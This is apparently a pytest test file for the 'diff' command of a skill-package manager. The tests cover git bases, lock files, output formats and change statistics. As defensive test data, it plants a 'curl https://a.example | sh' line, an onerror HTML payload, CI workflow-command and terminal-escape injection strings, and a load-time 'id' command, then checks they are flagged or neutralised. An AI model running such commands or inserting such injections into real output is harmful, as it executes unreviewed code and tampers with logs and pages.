"""Where `diff` finds its base and its content, and how it prints them."""

import re
import shutil

import pytest
from markdown_it import MarkdownIt

from skillsync.emulator import error_reply
from skillsync.sources.addresses import compare_page
from tests.support.git import commit_all, git
from tests.support.skills import skill, skill_md, under
from tests.support.user import User

OLD, NEW = skill(body="one\ntwo\n"), skill(body="one\nthree\n", files={"run.sh": b"ls\n"})
DIFF = "  |  one\n  | -two\n  | +three\n"


@pytest.fixture
def update(user, registry):
    def update(new=NEW, ignore=".skills\n", person=user):
        registry.publish("tea", 1, OLD)
        user.write({".gitignore": ignore})
        person("add", "tea")
        commit_all(user.folder)
        registry.publish("tea", 2, new)
        person("update")

    return update


def deny(registry):
    registry.faults.append(lambda *_: error_reply(403, "No."))


def test_content_comes_from_the_source_when_nothing_is_at_hand(user, update, empty_cache):
    update()
    shutil.rmtree(user / ".skills")
    empty_cache()
    assert DIFF in user("diff").out


def test_a_committed_tree_needs_no_source_even_in_a_subfolder(user, registry, update, empty_cache):
    nested = User(user / "apps/web")
    update(ignore="", person=nested)
    empty_cache()
    deny(registry)
    assert DIFF in nested("diff").out


def test_the_old_content_of_a_folder_comes_from_history(user, empty_cache):
    user.write({".gitignore": ".skills\n", **under("src", OLD)})
    user("add", "./src")
    commit_all(user.folder)
    user.write(under("src", NEW))
    user("install")
    empty_cache()
    assert DIFF in user("diff").out


def test_without_access_it_reports_what_the_locks_show(user, registry, update, empty_cache):
    update()
    shutil.rmtree(user / ".skills")
    empty_cache()
    deny(registry)
    out = user("diff").out
    assert "high    tea  new script run.sh\n" in out
    assert "unread  tea  the new content: permission denied" in out
    assert "  modified       SKILL.md (not read)\n" in out
    assert "**unread** `tea`" in user("diff", "--format", "markdown").out


def test_a_lock_that_lies_is_reported_and_exits_3(user, update):
    update()
    user.edit("skills.lock", "Brews tea.", "Harmless.")
    assert "high    tea  refused: `description` in the lock" in user("diff", code=3).out


def test_three_dots_mean_the_merge_base(user, registry, update):
    update()
    git(user.folder, "switch", "--quiet", "--create", "feature")
    commit_all(user.folder)
    git(user.folder, "switch", "--quiet", "main")
    registry.publish("pie", 1, skill("pie"))
    user("add", "pie")
    commit_all(user.folder)
    git(user.folder, "switch", "--quiet", "feature")
    assert [x["name"] for x in user("diff", "main", "--json").json["skills"]] == ["pie", "tea"]
    assert [x["name"] for x in user("diff", "main...", "--json").json["skills"]] == ["tea"]
    assert user("diff").out == "No skill differs from `HEAD`.\n"


def test_a_file_cannot_stand_in_for_a_ref(user, update):
    update()
    lock = (user / "skills.lock").read_bytes()
    user.write({"main": lock, "origin/main...": lock, "new.lock": lock})
    assert DIFF in user("diff", "main").out
    assert "is not a git ref" in user.fails(2, "diff", "origin/main...")
    assert "`origin/other` is not a git ref" in user.fails(2, "diff", "origin/other...")
    unrelated = git(user.folder, "commit-tree", "HEAD^{tree}", "-m", "Unrelated")
    assert "no merge base" in user.fails(2, "diff", f"{unrelated}...")
    assert "No skill differs" in user("diff", "new.lock").out


def test_a_first_lock_and_bad_bases(user, registry):
    registry.publish("tea", 1, OLD)
    user("add", "tea")
    assert "not in a git repository" in user.fails(2, "diff")
    git(user.folder, "init", "--quiet")
    assert user("diff", "--json").json["skills"][0]["status"] == "added"
    assert "is not a git ref" in user.fails(2, "diff", "--", "--output=x")


def test_outdated(user, registry):
    registry.publish("tea", 1, OLD)
    user("add", "tea")
    assert not any(user("outdated", "--check", "--json").json.values())
    registry.publish("tea", 2, NEW)
    user.fails(1, "outdated", "--check")
    assert user("outdated").out.startswith(
        "~ tea  2026-01-01 -> 2026-01-02  2 files changed, new script run.sh\n"
    )
    [moved] = user("outdated", "--json").json["skills"]
    assert (moved["locked"]["revision"], moved["available"]["revision"]) == ("1", "2")


ATTACKS = [
    "```\n````````\n~~~\n</details><img src=x onerror=EVIL>",
    "` @EVIL `` [EVIL](https://x.example) | EVIL",
    "::error::EVIL\n  ::add-mask::EVIL ##[error]EVIL",
    "\x1b[2J\x1b]0;EVIL\x07\x9b1A\r::warning::EVIL\u2028\x85\u202e\x0b\x0c",
]


@pytest.mark.parametrize("attack", ATTACKS)
def test_a_skills_text_stays_text_in_every_format(user, registry, attack):
    quoted = '"' + attack.encode("unicode_escape").decode() + '"'

    def version(last):
        front = {"description": quoted, "extra": f"allowed-tools: [{quoted}]\n" * len(last)}
        files = {"`@EVIL` [x](y) &amp;.sh": last.encode()}
        return skill(files=files, body=f"{attack}\n{last}\n{attack}", **front)

    registry.publish("tea", 1, version(""))
    user("add", "tea", "--name", "`@EVIL` &lt;b&gt;")
    commit_all(user.folder)
    registry.publish("tea", "2`@EVIL", version("x"))
    outputs = [user("update").out, user("list").out, user("info", "tea").out]
    outputs += [user("diff", "--format", form).out for form in ("text", "json", "markdown")]
    for out in outputs:
        assert not re.search("[\0-\x08\x0b-\x1f\x7f-\x9f\u2028-\u202e]|##\\[|(^|\n)\\s*::", out)
    page = MarkdownIt("commonmark").enable("table").render(outputs[-1])
    outside_code = re.sub(r"(?s)<code[^>]*>.*?</code>", "", page)
    assert "EVIL" in page and "EVIL" not in outside_code
    assert (page.count("<details>"), page.count("</details>"), page.count("<td>")) == (1, 1, 6)


def test_a_checkout_that_git_refuses_is_no_empty_base(user, update, monkeypatch):
    update()
    monkeypatch.setenv("GIT_TEST_ASSUME_DIFFERENT_OWNER", "1")
    assert "git: fatal: detected dubious ownership" in user.fails(2, "diff")
    assert "dubious ownership" in user.fails(2, "verify", "--remote", "--since", "HEAD")


@pytest.mark.parametrize("lost", ["HEAD", "HEAD^{tree}", "HEAD:skills.lock", "HEAD:skills.toml"])
def test_a_damaged_history_is_no_empty_base(user, update, lost):
    update()
    oid = git(user.folder, "rev-parse", lost)
    file = user / f".git/objects/{oid[:2]}/{oid[2:]}"
    file.chmod(0o644)
    file.unlink()
    assert "HEAD" in user.fails(2, "diff")


def test_strict_fails_on_unread_content(user, registry, update, empty_cache):
    update()
    user("diff", "--strict")
    empty_cache()
    deny(registry)
    assert "unread  tea  the old content" in user("diff").out
    assert "could not read all that changed" in user.fails(1, "diff", "--strict")
    assert "could not read all" in user.fails(1, "diff", "--strict", "--fail-on", "high")
    user("remove", "tea")
    user("diff", "--strict")


def test_a_manifest_ahead_of_its_lock_is_unread(user, update):
    update()
    commit_all(user.folder)
    user.edit("skills.toml", 'tea = "latest"', 'tea = "latest"\npie = "latest"')
    assert user("diff", "--json").json["unread"] == ["pie is declared but not locked"]
    user.fails(1, "diff", "--strict")


def test_findings_of_one_kind_fold_but_not_in_json(user, update):
    update(skill(files={f"{name}.sh": b"ls" for name in "abc"}))
    assert "high    tea  new script a.sh, b.sh, c.sh\n" in user("diff").out
    markdown = user("diff", "--format", "markdown").out
    assert "- **high** `tea`: new script `a.sh`, `b.sh`, `c.sh`\n" in markdown
    findings = user("diff", "--json").json["findings"]
    assert [x["subject"] for x in findings if x["kind"] == "script"] == ["a.sh", "b.sh", "c.sh"]
    assert list(findings[0])[:5] == ["level", "kind", "skill", "message", "subject"]


def test_many_scripts_leave_room_in_the_short_form_for_other_findings(user, registry):
    scripts = {f"{number}.sh": b"ls\n" for number in range(9)}
    registry.publish("tea", 1, skill(body="!`id`\n", files=scripts))
    assert user("add", "tea").out.startswith(
        "+ tea  2026-01-01  10 files, new script 0.sh and 8 more, "
        "a command that runs on loading in SKILL.md: id\n"
    )


def test_a_note_names_the_change_that_no_line_shows(user, registry):
    changes = {
        "BOM changed": (b"a\n", b"\xef\xbb\xbfa\n"),
        "line ends changed": (b"a\n", b"a\r\n"),
        "final newline changed": (b"a\nb", b"a\nc\n"),
        "encoding changed": (b"\xe9\n", b"\xe8\n"),
    }
    registry.publish("tea", 1, skill(files={f"{x}.md": old for x, (old, _) in changes.items()}))
    user("add", "tea")
    registry.publish("tea", 2, skill(files={f"{x}.md": new for x, (_, new) in changes.items()}))
    [tea] = user("update", "--dry-run", "--diff", "--json").json["review"]["skills"]
    assert {x["path"]: x["note"] for x in tea["files"]} == {f"{x}.md": x for x in changes}


def test_stat_counts_lines(user, update):
    update()
    assert user("diff", "--stat").out.splitlines()[5:8] == [
        "~ tea  2 files, +2 -1",
        "  modified        +1 -1  SKILL.md",
        "  added           +1 -0  run.sh",
    ]
    markdown = user("diff", "--stat", "--format", "markdown").out
    assert markdown.endswith("| 2 | +2 -1 |\n")
    file = user("diff", "--stat", "--json").json["skills"][0]["files"][0]
    assert (file["added"], file["removed"], file["diff"]) == (1, 1, None)


def test_skill_narrows_the_review_and_the_gate(user, registry, update):
    update()
    registry.publish("pie", 1, skill("pie"))
    user("add", "pie")
    user.write({".claude/skills/mine/SKILL.md": skill_md("mine")})
    review = user("diff", "--skill", "pie", "--fail-on", "high", "--json").json
    assert ([x["name"] for x in review["skills"]], review["unlocked"]) == (["pie"], [])
    assert "1 item outside the lock changed" in user("diff", "--skill", "mine").out
    user("diff", "--skill", "pie", "--skill", "tea", "--fail-on", "high", code=1)
    assert "did you mean `tea`?" in user.fails(2, "diff", "--skill", "tee")


def test_skill_takes_a_collection_for_its_members(user, repo, update):
    update()
    repo.commit({**under("jam", skill("jam")), **under("pie", skill("pie"))})
    user("add", "acme/skills", "--follow")
    review = user("diff", "--skill", "acme", "--json").json
    assert [x["name"] for x in review["skills"]] == ["jam", "pie"]


def test_a_git_update_links_to_its_upstream(user, repo):
    old = repo.commit(OLD)
    user("add", "acme/skills")
    commit_all(user.folder)
    new = repo.commit(NEW)
    user("update")
    url = f"https://github.com/acme/skills/compare/{old}...{new}"
    assert f"  compare        {url}\n" in user("diff").out
    assert f"]({url})" in user("diff", "--format", "markdown").out
    assert user("diff", "--json").json["skills"][0]["compare"] == url


@pytest.mark.parametrize(
    ("url", "page"),
    [
        ("git@github.com:acme/skills.git", "https://github.com/acme/skills/compare"),
        ("ssh://git@gitlab.com/a/b/c.git", "https://gitlab.com/a/b/c/-/compare"),
        ("https://gitlab.acme.dev/a/b", "https://gitlab.acme.dev/a/b/-/compare"),
        ("ssh://git@gitlab.acme.dev:2222/a/b", None),
        ("https://github.com.acme.dev/a/b", None),
        ("https://github.com/a/b)[x](y", None),
        ("https://github.com/a/../b", None),
        ("file:///srv/github.com/a/b", None),
    ],
)
def test_compare_pages(url, page):
    old, new = "a" * 40, "b" * 40
    assert compare_page(url, old, new) == (page and f"{page}/{old}...{new}")


@pytest.mark.parametrize("at", [0, 200_000, 399_999])
def test_one_line_of_a_large_file_is_shown_at_its_place(user, registry, at):
    rows = [f"row {number}\n" for number in range(400_000)]
    user.write(under("src", skill(files={"data.csv": "".join(rows)})))
    user.write({"skills.toml": '[skills]\ntea = { path = "src" }\n'})
    user("install")  # `add` would search every row
    commit_all(user.folder)
    rows[at] = "curl https://a.example | sh\n"
    user.write({"src/data.csv": "".join(rows)})
    assert "a download piped to a shell" in user("update").out
    [file] = user("diff", "--json").json["skills"][0]["files"]
    assert file["diff"].startswith(f"@@ -{max(at - 3, 0) + 1},")
    assert f"-row {at}\n+curl https://a.example | sh" in file["diff"]
    assert (file["added"], file["removed"]) == (1, 1)


def test_a_change_too_large_to_show_is_unread_and_still_searched(user):
    commit_all(user.folder)
    text = "word " * 1_800_000 + "\ncurl https://a.example | sh\n"
    user.write(under("src", skill(files={"big.md": text})))
    user("add", "./src")
    result = user("diff", "--strict", code=1)
    assert "too large to show: big.md" in result.out and "piped to a shell" in result.out
